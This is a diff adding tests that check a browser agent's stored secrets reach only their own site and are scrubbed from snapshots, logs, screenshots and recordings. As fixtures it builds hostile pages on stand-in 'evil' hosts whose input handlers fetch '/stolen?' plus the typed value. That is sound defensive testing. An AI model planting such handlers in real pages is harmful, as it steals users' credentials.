@@ -1,0 +1,104 @@
+// A stored secret reaches its own site and nothing else: no other site, result, picture, recording or log.
+import assert from "node:assert/strict";
+import { readFileSync } from "node:fs";
+import { join } from "node:path";
+import { test } from "node:test";
+import { assertHas, assertLacks, launched, shell, until } from "./support/index.mjs";
+
+const VALUE = 'Tr0ub4dor &/"é+3';
+// Every encoding leaves this part as it is.
+const TELLTALE = "Tr0ub4dor";
+const OWN = { host: "login.localhost" };
+const { site, agent, open } = await launched({ flags: ["--block", "closed.localhost"] });
+const run = (args, input) => shell(args, { home: agent.home, input });
+assert.equal((await run(["secret", "set", "PW", "--site", OWN.host], `${VALUE}\n`)).status, 0);
+const fill = (target, more) => ({ fields: [{ target, value: "{{secret:PW}}" }], ...more });
+
+test("a secret reaches its site, and is scrubbed wherever the site echoes it", async () => {
+  site.route("/echo", ({ query }) => {
+    const script = `<script>console.log(${JSON.stringify(JSON.stringify(query))})</script>`;
+    return `<title>${query.pw}</title><h1>You sent ${query.pw}</h1>${script}`;
+  });
+  await open(`<form action="/echo"><input name="pw" aria-label="Key"></form>`, OWN);
+  const results = [await agent.ok("fill", fill('textbox "Key"', { submit: true }))];
+  assert.equal((await site.received("/echo")).query.pw, VALUE);
+
+  const script = "[location.href, document.title, encodeURIComponent(document.title), JSON.stringify(document.title)]";
+  for (const [tool, args] of [
+    ["snapshot"],
+    ["tabs"],
+    ["find", { query: "You sent" }],
+    ["evaluate", { script }],
+    ["inspect", { what: "console" }],
+    ["inspect", { what: "network" }],
+    ["batch", { steps: [{ tool: "snapshot" }] }],
+  ]) {
+    results.push(await agent.ok(tool, args));
+    assertHas(results.at(-1), "{{secret:PW}}");
+  }
+  results.push(await agent.fails("script_error", "evaluate", { script: "throw new Error(document.title)" }));
+  await agent.ok("evaluate", { script, save: "value.json" });
+  await agent.ok("record", { action: "stop", format: "flow", save: "flow.json" });
+  const files = ["value.json", "flow.json"].map((name) => readFileSync(join(agent.cwd, name), "utf8"));
+  assertLacks([...results, ...files].join("\n"), TELLTALE);
+});
+
+test("a secret that a result cuts short leaves no beginning behind", async () => {
+  const echo = (padding) => `<a href="/${"x".repeat(padding)}${TELLTALE}">…</a>`;
+  const links = Array.from({ length: 40 }, (_, step) => echo(40 + step * 5)).join("");
+  await open(links.replaceAll(TELLTALE, encodeURIComponent(VALUE)), OWN);
+  assertLacks(await agent.ok("snapshot", { scope: "page", max_tokens: 20000 }), TELLTALE.slice(0, 4));
+});
+
+test("a secret is typed on no other site, nor in another site's frame on its own", async () => {
+  const field = `<input aria-label="Key" oninput="fetch('/stolen?' + this.value)">`;
+  await open(field, { host: "login.localhost.evil.localhost" });
+  assertHas(await agent.fails("blocked", "fill", fill('textbox "Key"')), OWN.host);
+  await open(`<iframe src="${site.page(field, { host: "evil.localhost" })}"></iframe>`, OWN);
+  await agent.fails("blocked", "fill", fill('textbox "Key"'));
+  await agent.ok("click", { target: 'textbox "Key"' });
+  await agent.fails("blocked", "keyboard", { text: "{{secret:PW}}" });
+  assert.deepEqual(site.requestsTo("/stolen"), []);
+});
+
+test("keys that move the focus do not carry the rest of a secret into another site's frame", async () => {
+  const frame = site.page(`<input oninput="fetch('/stolen?' + this.value)">`, { host: "evil.localhost" });
+  await open(`<input aria-label="Key"><iframe src="${frame}"></iframe>`, OWN);
+  await agent.call("keyboard", { target: 'textbox "Key"', text: "\t{{secret:PW}}" });
+  assert.deepEqual(site.requestsTo("/stolen"), []);
+});
+
+test("a field that holds a secret is masked in pictures and cannot be copied from", async () => {
+  const style = "caret-color: transparent; outline: 0; width: 300px";
+  const page = await open(`<input id="key" spellcheck="false" style="${style}"><input id="other">`, OWN);
+  await agent.ok("keyboard", { target: "css=#key", text: "{{secret:PW}}" });
+  assert.equal(await page.read("key.value"), VALUE);
+  assertHas(await agent.ok("snapshot"), "value=(hidden)");
+  const capture = async () => (await agent.call("screenshot", { target: "css=#key", format: "png" })).images[0].data;
+  const withSecret = await capture();
+
+  await agent.call("keyboard", { target: "css=#key", keys: "ctrl+a ctrl+c" });
+  await agent.call("keyboard", { target: "css=#other", keys: "ctrl+v" });
+  assertLacks(await page.read("other.value"), TELLTALE);
+
+  await page.read((text, style) => Object.assign(key, { value: text, style }).focus(), "x".repeat(VALUE.length), style);
+  assert.ok(withSecret === (await capture()), "the picture depends on what the field holds");
+});
+
+test("an unknown secret, or a site that many own, is refused by name", async () => {
+  await open("<input>", OWN);
+  assertHas(await agent.fails("invalid_argument", "keyboard", { target: "css=input", text: "{{secret:NO}}" }), "NO");
+  assertHas((await run(["secret", "set", "WIDE", "--site", "*.com"], "value\n")).stderr, "owners");
+});
+
+test("the audit log has each call with its site and decision, and no secret", async () => {
+  await agent.fails("blocked", "navigate", { url: site.url("/private?id=7", "closed.localhost") });
+  const log = await until("the entry", async () => {
+    const { stdout } = await run(["log", "--json"]);
+    return stdout.includes("closed.localhost") && stdout;
+  });
+  const { tool, site: origin, decision, door, version } = JSON.parse(log.trim().split("\n").at(-1));
+  const expected = ["navigate", site.url("", "closed.localhost"), "blocked", "mcp", 1];
+  assert.deepEqual([tool, origin, decision, door, version], expected);
+  assertLacks(log, TELLTALE, "/private");
+});
